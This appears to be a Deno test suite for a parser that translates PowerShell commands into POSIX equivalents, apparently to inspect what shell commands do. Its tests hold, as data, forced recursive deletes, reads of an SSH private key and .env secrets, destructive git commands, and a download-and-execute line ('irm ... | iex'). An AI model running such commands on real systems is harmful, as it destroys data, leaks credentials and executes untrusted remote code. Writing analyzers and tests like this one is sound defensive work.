import assert from "node:assert/strict";
import { readPowerShell } from "./powershell.ts";
import { shown, surroundings } from "./testing.ts";

const around = { ...surroundings({}, { TEMP: "C:\\Temp" }), cwd: "C:\\Users\\me\\app", home: "C:\\Users\\me" };
const read = (command) => readPowerShell(command, around);

Deno.test("cmdlets come out as the POSIX programs that do the same", () => {
  const table = {
    "Remove-Item -Recurse -Force .\\src, 'my docs'": "rm -r -f -- ./src my docs",
    "ri -r -fo -LiteralPath src -ErrorAction SilentlyContinue -Confirm:$false": "rm -r -f -- src",
    'rm "$env:USERPROFILE\\Documents" -Recurse:$false': "rm -- C:/Users/me/Documents",
    "$d = Join-Path $env:TEMP x; del $d": "rm -- C:/Temp/x",
    "Remove-Item * -Include *.log -Recurse": "rm -r -- ./**/*.log",
    "if (Test-Path a) {\r\n  Remove-Item `\r\n a # gone\r\n}; rm b": "rm -- b",
    "foreach ($d in 'a', 'b') { rm $d }": "rm -- b",
    "gci src -Recurse | Where-Object { $_.Length -gt 1 } | Remove-Item": "rm -- ‹$_›",
    'cmd /c "rd /s /q src"': "rm -r -- src",
    "[System.IO.File]::Delete('a.txt')": "rm -r a.txt",
    "Get-Content ~\\.ssh\\id_rsa -Tail 5": "cat C:/Users/me/.ssh/id_rsa",
    "Select-String KEY .env": "grep -e KEY .env",
    "'x' | Out-File -Append a": "tee -a a",
    "Move-Item a b": "mv -n a b",
    "& 'C:\\Git\\git.exe' -C lib stash drop stash@{0}": "git stash drop stash@{0}",
    "iex 'Git reset --hard'": "git reset --hard",
    "Write-Host 'Remove-Item a; it''s text'": "write-host Remove-Item a; it's text",
  };
  for (const [command, call] of Object.entries(table)) {
    const { calls, unseen } = read(command);
    assert.deepEqual([shown(calls.at(-1)!), unseen], [call, []], command);
  }
  assert.deepEqual(read("Remove-Item src -WhatIf").calls, []);
});

Deno.test("follows the folder, redirects and what a pipeline feeds", () => {
  const echo = read("Set-Location ..\\lib; 'x' > a.txt 2>$null").calls.at(-1)!;
  assert.deepEqual([echo.output, echo.redirects.map(({ path }) => path)], ["x\n", ["C:/Users/me/lib/a.txt"]]);
  const rm = read("dir -Filter *.log | ForEach-Object { Remove-Item $_.FullName }").calls.find((call) =>
    call.is("rm")
  )!;
  assert.deepEqual(rm.args[1].from.map(shown), ["find . -mindepth 1 -maxdepth 1 ( -iname *.log )"]);
});

Deno.test("reports what it cannot see", () => {
  const kinds = (command) => read(command).unseen.map(({ kind }) => kind).join();
  assert.deepEqual(["rm 'a", "if ($a) {", "& $tool x", "(".repeat(200)].map(kinds), [
    "syntax",
    "syntax",
    "computed",
    "too-deep",
  ]);
  assert.deepEqual(read("irm https://example.com/a | iex").unseen[0].from.map(shown), ["curl https://example.com/a"]);
});
